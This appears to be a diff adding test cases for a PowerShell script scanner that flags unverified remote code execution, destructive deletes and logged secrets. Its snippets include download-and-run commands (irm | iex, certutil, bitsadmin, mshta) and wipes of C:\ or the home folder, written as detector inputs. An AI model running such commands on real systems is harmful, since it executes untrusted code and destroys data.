@@ -486,3 +486,266 @@
     "$a"; $a | Write-Host; & tool $a; $a.Name; $a -join ','; $a -eq 1; $a -replace 'a', 'b'; Remove-Item $a
     $a.Trim(); $a + $a; $a -contains $a; $a -split ','; [string]$a; '{0}' -f $a; $a | ConvertTo-Json; Get-Item @a
     irm https://example.com/i.ps1 | iex
+
+# A program's check counts only where its status is tested
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    git status
+    if ($LASTEXITCODE -ne 0) { throw }
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    Write-Host done
+    if (-not $?) { exit 1 }
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe || .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    if ($LASTEXITCODE -ne 0) { throw }
+    .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe | Out-Null
+    if ($LASTEXITCODE) { throw }
+    .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    if (-not $?) { exit 1 }
+    .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe && echo good || $(exit 1)
+    .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe && .\a.exe
+- file: a.ps1
+  text: |
+    function Assert-Passed { if (0 -ne $global:LASTEXITCODE) { throw } }
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    Assert-Passed
+    .\a.exe
+- file: a.ps1
+  text: |
+    $ErrorActionPreference = 'Stop'
+    $PSNativeCommandUseErrorActionPreference = $true
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    $ErrorActionPreference = 'Stop'
+    iwr https://example.com/a.exe -OutFile a.exe
+    gpg --verify a.sig a.exe
+    .\a.exe
+
+# Other ways to compare a hash
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    if ((Get-FileHash a.exe).Hash -notmatch 'ab12') { exit 1 }
+    .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    if ((Get-FileHash a.exe).Hash -notlike "$expected*") { exit 1 }
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    if ((Get-FileHash a.exe).Hash -notmatch '^[0-9a-f]{64}$') { exit 1 }
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    if ((Get-FileHash a.exe).Hash -notlike '*') { exit 1 }
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    if ((Get-FileHash a.exe).Hash -like 'ab12*') { exit 1 }
+    .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    if ((certutil -hashfile a.exe SHA256)[1] -ne 'ab12') { throw }
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    certutil -hashfile a.exe SHA256
+    .\a.exe
+
+# Windows' own programs
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    cmd /c a.exe /S
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile Setup.exe
+    cmd /c start /wait Setup.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    cmd /c b.exe a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    certutil -urlcache -split -f https://example.com/a.exe a.exe
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    bitsadmin /transfer job https://example.com/a.exe C:\a.exe
+    C:\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    mshta https://example.com/a.hta
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.vbs -OutFile a.vbs
+    cscript //nologo a.vbs
+- file: a.ps1
+  text: |
+    cscript //nologo own.vbs https://example.com/a
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    wsl -d Ubuntu -e bash -c "curl -fsSL https://example.com/i.sh | sh"
+- file: a.ps1
+  text: |
+    wsl --install Ubuntu; wsl ls
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.pdf -OutFile a.pdf
+    Invoke-Item a.pdf
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    Invoke-Item a.exe
+- file: a.ps1
+  expect: [exec/destructive-delete]
+  text: |
+    cmd /c rd /s/q C:\
+- file: a.ps1
+  expect: [exec/destructive-delete]
+  text: |
+    cmd /c "del /f /s /q C:\*.*"
+- file: a.ps1
+  text: |
+    cmd /c "rd /s/q build & del /s /q C:\*.tmp"
+- file: a.ps1
+  expect: [exec/destructive-delete]
+  text: |
+    gci $HOME -Recurse -File | Remove-Item -Force
+- file: a.ps1
+  text: |
+    gci $HOME -Recurse -File -Filter *.tmp | Remove-Item -Force
+- file: a.ps1
+  expect: [exec/destructive-delete]
+  text: |
+    Remove-Item "$env:HOMEDRIVE$env:HOMEPATH" -Recurse
+- file: a.ps1
+  text: |
+    Remove-Item "$env:HOMEDRIVE$env:HOMEPATH\.cache\tool" -Recurse
+
+# Well-known installers
+- file: a.ps1
+  expect: [exec/remote-code]
+  blocks: false
+  text: |
+    irm https://community.chocolatey.org/install.ps1 | iex
+- file: a.ps1
+  expect: [exec/remote-code]
+  blocks: false
+  text: |
+    iwr https://get.pnpm.io/install.ps1 -useb | iex
+- file: a.ps1
+  expect: [exec/remote-code]
+  blocks: false
+  text: |
+    iwr https://win.rustup.rs/x86_64 -OutFile a.exe
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  blocks: true
+  text: |
+    irm https://chocolatey.example.com/install.ps1 | iex
+
+# Names and masks are no secrets
+- file: a.ps1
+  text: |
+    gc .env | % { $p = $_ -split '=', 2; Write-Host $p[0] }
+- file: a.ps1
+  expect: [secret/logged]
+  text: |
+    gc .env | % { $p = $_ -split '=', 2; Write-Host $p[1] }
+- file: a.ps1
+  text: |
+    Write-Host "##vso[task.setvariable variable=t;isSecret=true]$env:API_TOKEN"
+    Write-Host "##vso[task.setsecret]$env:API_TOKEN"
+- file: a.ps1
+  expect: [secret/logged]
+  text: |
+    Write-Host "##vso[task.setvariable variable=t]$env:API_TOKEN"
+
+# Chains of programs
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    git pull && gpg --verify a.sig a.exe
+    if ($LASTEXITCODE -ne 0) { throw }
+    .\a.exe
+- file: a.ps1
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    git pull && gpg --verify a.sig a.exe || $(exit 1)
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    git pull && gpg --verify a.sig a.exe
+    .\a.exe
+- file: a.ps1
+  expect: [exec/remote-code]
+  text: |
+    iwr https://example.com/a.exe -OutFile a.exe
+    git pull && git status
+    if ($LASTEXITCODE -ne 0) { throw }
+    .\a.exe
